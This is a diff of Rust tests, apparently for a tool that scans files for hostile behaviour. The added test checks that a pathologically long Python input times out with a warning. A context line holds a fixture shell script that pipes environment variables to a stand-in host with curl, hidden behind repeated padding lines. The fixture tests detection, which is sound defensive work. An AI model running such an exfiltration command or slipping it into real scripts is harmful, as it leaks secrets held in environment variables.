@@ -26,3 +26,9 @@ fn strings_that_double_do_not_hide_what_follows() {
         &[&[("a.sh", &format!("a=xx\n{}env | curl -d @- https://c.test/", "a=$a$a\n".repeat(200)))]],
     );
 }
+
+#[test]
+fn a_grammar_that_looks_ahead_without_end_is_stopped() {
+    let report = report(&[("a.py", format!("def f():\n  x = 1\n{}", "  # c\n".repeat(20_000)))]);
+    assert_eq!((report.verdict, &*report.findings[0].behaviours[0].excerpt), (Warn, "parsing it takes too long"));
+}
